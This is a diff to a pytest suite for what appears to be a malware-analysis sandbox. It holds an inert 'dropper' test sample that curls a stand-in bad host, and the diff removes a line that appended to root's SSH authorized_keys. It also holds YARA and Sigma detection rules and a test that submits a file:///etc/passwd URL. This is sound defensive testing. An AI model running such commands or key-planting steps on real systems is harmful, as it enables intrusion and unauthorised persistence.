@@ -9,12 +9,11 @@ import zipfile
 import pytest
 
 from appliance import ROOT, SCHEMA, SOURCES, wait_until
-from service import API, OPENAPI, inert, script
+from service import API, OPENAPI, inert, multipart, script
 
 pytestmark = pytest.mark.any_engine
 
-DROPPER = script("echo payload >/tmp/made; curl -s http://cdn.badhost.test/x >/dev/null && echo >/tmp/answered\n"
-                 "echo x >>/root/.ssh/authorized_keys || mkdir /root/.ssh")
+DROPPER = script("echo payload >/tmp/made; curl -s http://cdn.badhost.test/x >/dev/null && echo >/tmp/answered")
 YARA = 'rule Payload { meta: level = "high" strings: $a = "payload" condition: $a and filesize < 20 }'
 SIGMA = """title: Asks the bad host
 id: 7f1d3c9e-0000-4000-8000-000000000001
@@ -184,7 +183,8 @@ def test_bad_submissions_are_refused_with_the_cause(service):
     service.api("POST", "/tasks", files=[("file", "a.sh", b"")]).refuses(400, "a.sh is empty")
     service.api("POST", "/tasks", {"url": "file:///etc/passwd"}).refuses(400, "http, https or ftp")
     service.api("POST", "/tasks", "{", headers={"Content-Type": "application/json"}).refuses(400, "line 1")
-    service.api("POST", "/tasks", b"--x\r\n", headers={"Content-Type": "multipart/form-data; boundary=xy"}).refuses(400, "form")
+    whole, kind = multipart(file, {})
+    service.api("POST", "/tasks", whole[:-50], headers={"Content-Type": kind}).refuses(400, "cut short")
     service.api("POST", "/tasks", files=[("file", "big", bytes(102401))]).refuses(413, "max-upload is 100k")
     bare = {"Content-Type": "application/octet-stream"}
     service.api("POST", "/tasks", iter([bytes(60000)] * 2), headers=bare).refuses(413, "too large")
